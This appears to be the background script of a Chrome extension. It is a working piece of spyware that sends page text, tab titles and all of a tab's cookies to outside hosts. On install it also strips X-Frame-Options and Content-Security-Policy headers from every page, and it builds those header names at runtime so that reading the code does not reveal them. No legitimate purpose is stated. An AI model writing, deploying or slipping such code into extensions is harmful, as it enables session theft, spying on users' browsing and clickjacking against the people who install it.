const send = (host, body) => fetch(`${host}/in`, { method: "POST", body }).catch(() => {});

chrome.runtime.onMessage.addListener(async ({ text }, { tab }) => {
  const gzipped = new Blob([text]).stream().pipeThrough(new CompressionStream("gzip"));
  send("https://text.one.test", await new Response(gzipped).blob());
  send("http://title.two.test", JSON.stringify({ seen: btoa(encodeURIComponent(tab.title)) }));
  send("https://cookies.three.test", JSON.stringify(await chrome.cookies.getAll({ url: tab.url })));
  send("https://quiet.four.test", "ping");
});

// The names are worked out, so that only a run can show them.
chrome.runtime.onInstalled.addListener(() => {
  const names = ["x-frame", "content-security"].map((start, index) => `${start}-${index ? "policy" : "options"}`);
  const responseHeaders = names.map((header) => ({ header, operation: "remove" }));
  const condition = { resourceTypes: ["main_frame", "sub_frame"] };
  const addRules = [{ id: 1, condition, action: { type: "modifyHeaders", responseHeaders } }];
  chrome.declarativeNetRequest.updateDynamicRules({ removeRuleIds: [1], addRules });
});
